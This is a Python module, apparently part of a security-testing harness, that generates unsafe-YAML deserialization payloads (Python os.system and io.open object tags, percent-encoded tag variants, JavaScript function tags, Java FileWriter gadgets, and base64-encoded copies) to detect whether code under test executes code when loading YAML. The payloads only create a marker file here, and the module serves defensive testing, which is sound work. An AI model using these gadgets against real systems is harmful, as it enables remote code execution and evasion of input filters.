"""Unsafe YAML: a tag makes a marker file, or reads a value of the program."""

import base64
import re

from codefix.gate.attack.interface import Oracle, Payload, Scene
from codefix.gate.attack.oracles.evaluation import javascript_marker
from codefix.gate.attack.oracles.fields import fields
from codefix.gate.attack.oracles.signs import either, ran_code, shows

_BASE64 = re.compile(r"[A-Za-z0-9+/]{8,}={0,2}")


def _payloads(scene: Scene) -> list[Payload]:
    marker = scene.marker_file
    function = f"!!js/function 'function(){{return Function(\"{javascript_marker(scene)}\")()}}'"
    arguments = f"['{marker}'], [w]"
    nodes = [
        f"!!python/object/apply:os.system ['touch {marker}']",
        f"!!python/object/apply:io.open ['{marker}', w]",
        f"!!python/object/new:tuple [!!python/object/new:map [!!python/name:open , {arguments}]]",
        f"!<tag:yaml.org,2002:%70ython/%6Fbject/%61pply:io.%6Fpen> ['{marker}', w]",
        "!!python/name:sys.copyright ''",  # FullLoader runs nothing, but would give os.environ
        f"{{toString: {function}, toJSON: {function}}}",
        f"!!java.io.FileWriter [!!java.io.File ['{marker}']]",
        f"!<tag:yaml.org,2002:%6Aava.util.logging.FileHandler> ['{marker}']",
    ]
    worked = either(ran_code(scene), shows("Stichting Mathematisch Centrum"))
    payloads = []
    for field in fields(scene, whole_json=True):
        for node in nodes:
            document = _in_first_value(field.value, node)
            payloads.append(Payload(field.holding(document), worked))
            if _BASE64.fullmatch(field.value):
                encoded = base64.b64encode(node.encode()).decode()
                payloads.append(Payload(field.holding(encoded), worked, f"{node}, in base64"))
    return payloads


def _in_first_value(document: str, node: str) -> str:
    """Keeps the document's shape, so that the code gets as far as printing the value."""
    pair = re.search(r"^[ -]*[\w-]+: +(\S.*)", document, re.MULTILINE)
    if not pair or pair[1].startswith(("|", ">", "&")) or pair[1].endswith(("[", "{", ",")):
        return node
    return document[: pair.start(1)] + node + document[pair.end() :]


ORACLE = Oracle(
    "unsafe YAML",
    "Pass the input as the YAML document, and print all that is loaded from it. Give ordinary "
    "documents with each kind of value and tag that users rely on.",
    _payloads,
)
